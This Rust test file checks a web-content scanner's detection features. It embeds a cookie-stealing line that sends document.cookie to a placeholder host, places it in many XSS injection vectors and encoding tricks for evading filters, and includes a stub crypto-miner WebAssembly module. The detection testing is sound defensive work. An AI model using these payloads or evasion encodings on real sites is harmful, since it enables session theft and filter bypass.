//! Reads whole bodies, and looks at their features.

use base64::{Engine, prelude::BASE64_STANDARD};
use rand::{RngExt, SeedableRng, rngs::StdRng, seq::IndexedRandom};

use super::{features::NAMES, *};

const THEFT: &str = "new Image().src='//a.invalid/?c='+document.cookie;";
/// It exports one empty function, `mine_nonce`.
const MODULE: &[u8] = b"\0asm\x01\0\0\0\x01\x04\x01\x60\0\0\x03\x02\x01\0\x07\x0e\x01\x0amine_nonce\0\0\x0a\x04\x01\x02\0\x0b";

fn read(body: impl AsRef<[u8]>) -> Result<Reading, Unscanned> {
    Content::of(body.as_ref(), Kind::Unknown.into())?.read()
}

fn position(name: &str) -> usize {
    NAMES.iter().position(|it| it == name).unwrap()
}

fn feature(body: impl AsRef<[u8]>, name: &str) -> f32 {
    read(body).unwrap().features()[position(name)]
}

fn each_byte(text: &[u8], spell: impl Fn(u8) -> String) -> String {
    text.iter().map(|&byte| spell(byte)).collect()
}

#[test]
fn the_manual_explains_each_of_the_seventy_features() {
    assert_eq!(NAMES.len(), 70);
    let manual = include_str!("../../../docs/scanner-features.md");
    for name in NAMES.iter() {
        let stem = ["_near", "_wide", "_whole"]
            .iter()
            .find_map(|span| name.strip_suffix(span));
        assert!(
            manual.contains(&format!("`{}`", stem.unwrap_or(name))),
            "{name}"
        );
    }
}

#[test]
fn code_is_found_wherever_a_page_can_run_it() {
    let escaped = THEFT.replace('\'', "&#39;");
    for page in [
        format!("<p>a<script>{THEFT}</script>"),
        format!("<SCRIPT type=text/worker>{THEFT}"),
        format!("<img src=x onError=\"{escaped}\">"),
        format!("<a href=\" java\tscript:{escaped}\">"),
        format!("<iframe srcdoc=\"&lt;iframe srcdoc=&quot;<script>{THEFT}</script>&quot;>\">"),
        format!(
            "<script src='data:;base64,{}'></script>",
            BASE64_STANDARD.encode(THEFT)
        ),
        format!(
            "<svg><script>{}</script></svg>",
            THEFT.replace("cookie", "coo<!-- -->&#107;ie")
        ),
        format!("<?xml version='1.0'?><svg><s:script><![CDATA[{THEFT}]]></s:script></svg>"),
    ] {
        assert!(feature(&page, "cookie_away_near") > 0.0, "{page}");
    }
}

#[test]
fn comments_prose_and_the_text_of_a_page_are_no_signs() {
    for body in [
        format!("/* {THEFT} */"),
        format!("<pre>{THEFT}</pre><script></script>{THEFT}"),
        "t = 'How a miner sends each nonce to its pool, with a wallet.'".into(),
    ] {
        let features = read(&body).unwrap().features();
        assert!(
            features[position("protocol_near")..]
                .iter()
                .all(|&it| it == 0.0),
            "{body}"
        );
    }
}

#[test]
fn signs_show_through_common_encodings() {
    let base64 = |text: &str| BASE64_STANDARD.encode(text);
    let swapped = |text: &str| {
        text.replace(|_| false, "")
            .chars()
            .map(|c| {
                if c.is_ascii_alphabetic() {
                    (c as u8 ^ 32) as char
                } else {
                    c
                }
            })
            .collect::<String>()
    };
    let alphabet = swapped(base64::alphabet::STANDARD.as_str());
    for source in [
        format!("a('{}')", base64(&format!("a('{}')", base64(THEFT)))),
        format!("a('{}')", hex::encode(THEFT)),
        format!(
            "a('{}')",
            each_byte(THEFT.as_bytes(), |it| format!("%{it:02x}"))
        ),
        format!(
            "a('{}')",
            each_byte(THEFT.as_bytes(), |it| format!("\\x{it:02x}"))
        ),
        format!(
            "a('{}')",
            each_byte(THEFT.as_bytes(), |it| format!("\\{it:o}"))
        ),
        format!("a({})", each_byte(THEFT.as_bytes(), |it| format!("{it},"))),
        format!("a('{}', '{alphabet}=')", swapped(&base64(THEFT))),
        THEFT.replace(".cookie", "['coo' + 'kie']"),
        THEFT.replace("cookie", "\\u0063ook\\u{69}e"),
    ] {
        assert!(feature(&source, "cookie_away_near") > 0.0, "{source}");
    }
}

#[test]
fn a_module_is_read_alone_and_inside_a_script() {
    let listed = each_byte(MODULE, |it| format!("{it:#x},"));
    assert_eq!(feature(MODULE, "miner_near"), 3.0);
    assert_eq!(
        feature(
            format!("a('{}')", BASE64_STANDARD.encode(MODULE)),
            "miner_near"
        ),
        3.0
    );
    assert_eq!(feature(format!("a([{listed}])"), "miner_near"), 3.0);
    assert!(Content::of(MODULE, Kind::Page.into()).is_err());
    assert_eq!(read(&MODULE[..30]).err(), Some(Unscanned::Malformed));
}

#[test]
fn other_code_neither_dilutes_a_finding_nor_moves_its_place() {
    let filler = "a.b(c.d);\n".repeat(5000);
    let page = format!("<script>\n{filler}  {THEFT}\n{filler}</script>");
    assert_eq!(
        feature(&page, "cookie_away_near"),
        feature(THEFT, "cookie_away_near")
    );
    let content = Content::of(page.as_bytes(), Kind::Page.into()).unwrap();
    let (offset, signs) = content
        .read()
        .unwrap()
        .spot(position("cookie_away_near"))
        .unwrap();
    let column = THEFT.find("cookie").unwrap() + 3;
    assert_eq!(content.place(offset), Place::Text { line: 5002, column });
    assert!(signs.contains(&"jar".into()));
}

#[test]
fn a_script_reads_the_same_however_it_was_saved() {
    let plain = read(THEFT).unwrap().features();
    let wide: Vec<u8> = format!("\u{feff}{THEFT}")
        .encode_utf16()
        .flat_map(u16::to_le_bytes)
        .collect();
    assert_eq!(read(&wide).unwrap().features(), plain);
    assert_eq!(read(format!("\u{feff}{THEFT}")).unwrap().features(), plain);
    assert_eq!(read(&wide[2..]).err(), Some(Unscanned::Binary));
}

#[test]
fn deep_nesting_is_unscanned() {
    let frames = (0..10).fold(String::new(), |inner, _| {
        format!(
            "<iframe srcdoc=\"{}\">",
            inner.replace('&', "&amp;").replace('"', "&quot;")
        )
    });
    for body in [
        "[".repeat(1 << 20),
        "`${".repeat(1 << 20),
        "<b>".repeat(4 << 20),
        frames,
    ] {
        assert_eq!(
            read(&body).err(),
            Some(Unscanned::TooDeep),
            "{}",
            &body[..9]
        );
    }
}

#[test]
fn any_mixture_of_fragments_gives_finite_features_or_a_reason() {
    let fragments: Vec<_> = "' \" ` ${ } / \\ \\u{ %u % é \u{2028} \n ( [ ] ) <!-- --> /* */ // + , 0x 65 . cookie of <script> </script> <svg> -100 ? width AGFzbQEAAAAB".split(' ').collect();
    let mut random = StdRng::seed_from_u64(1);
    for _ in 0..20_000 {
        let length = random.random_range(0..12);
        let body: String = (0..length)
            .map(|_| *fragments.choose(&mut random).unwrap())
            .collect();
        if let Ok(reading) = read(&body) {
            assert!(
                reading
                    .features()
                    .iter()
                    .all(|it| it.is_finite() && *it >= 0.0),
                "{body:?}"
            );
        }
    }
}
